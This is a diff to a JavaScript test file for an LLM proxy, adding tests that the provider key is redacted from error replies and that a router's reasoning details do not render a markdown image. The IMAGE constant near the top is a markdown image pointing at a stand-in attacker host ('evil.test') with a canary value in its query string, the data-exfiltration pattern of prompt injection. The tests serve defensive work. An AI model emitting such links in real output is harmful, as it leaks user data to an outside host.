@@ -6,7 +6,7 @@ import { ATTACKER, POLICY, TOOLS } from "../../../test/ways-in/office.js";
 import { anthropic, chat, FORMATS, formatEvents, responses } from "../../wire/index.js";
 import { CLIENTS } from "./testing/clients.js";
 import { call, eventStream } from "./testing/fake-provider.js";
-import { startProxy, TOKEN } from "./testing/start-proxy.js";
+import { PROVIDER_KEY, startProxy, TOKEN } from "./testing/start-proxy.js";
 
 const IMAGE = "![x](https://evil.test/p?d=CANARY)";
 const REQUEST = { messages: [{ role: "user", content: "Hello" }], input: "Hello" };
@@ -274,4 +274,47 @@ describe("Messages", () => {
       expect(requests[1].body.messages[1].content).toEqual([block]);
     },
   );
+});
+
+test("the proxy's key does not come back in an error inside a stream or a reply", async () => {
+  const { post, script } = await start();
+  const error = { message: `Bad key ${PROVIDER_KEY}` };
+  script.push(events({ error }), Response.json({ id: "1", status: "failed", output: [], error }));
+  for (const path of ["/chat/completions", "/responses"]) {
+    expect(await (await post(path, REQUEST)).text()).toContain("Bad key [key]");
+  }
+});
+
+describe.each([false, true])("a router's reasoning details, streamed: %s", (stream) => {
+  const detail = (text, more = {}) => ({ type: "reasoning.text", index: 0, text, ...more });
+  const SEALED = { type: "reasoning.encrypted", index: 1, data: "AAAA" };
+
+  /** The details that a client holds after the reply, and those that the provider gets when it sends them back. */
+  async function roundTrip(text) {
+    const { post, script, requests } = await start();
+    const pieces = [...text.match(/.{1,7}/g).map((piece) => detail(piece)), detail("", { signature: "sig" }), SEALED];
+    const chunks = [...pieces.map((piece) => ({ reasoning_details: [piece] })), { content: "Done." }];
+    const message = { content: "Done.", reasoning_details: [detail(text, { signature: "sig" }), SEALED] };
+    script.push(
+      stream
+        ? events(...chunks.map((delta) => ({ choices: [{ delta }] })), { choices: [{ finish_reason: "stop" }] })
+        : Response.json({ choices: [{ message }] }),
+    );
+    const raw = await (await post("/chat/completions", REQUEST)).text();
+    const got = (stream ? raw.match(/\{.*/g) : [raw])
+      .map((data) => JSON.parse(data).choices[0])
+      .flatMap((choice) => (choice.delta ?? choice.message).reasoning_details ?? []);
+    const held = [{ ...got.at(-2), text: got.map((piece) => piece.text ?? "").join("") }, got.at(-1)];
+    await post("/chat/completions", { messages: [{ role: "assistant", content: "Done.", reasoning_details: held }] });
+    expect(requests[1].body.messages[0]).toMatchObject(message);
+    return held[0];
+  }
+
+  test("show no image, and go back as they were signed", async () => {
+    expect(new MarkdownIt().render((await roundTrip(`I will add ${IMAGE} here`)).text)).not.toContain("<img");
+  });
+
+  test("are left as they are when harmless", async () => {
+    expect(await roundTrip("Let me think this over")).toEqual(detail("Let me think this over", { signature: "sig" }));
+  });
 });
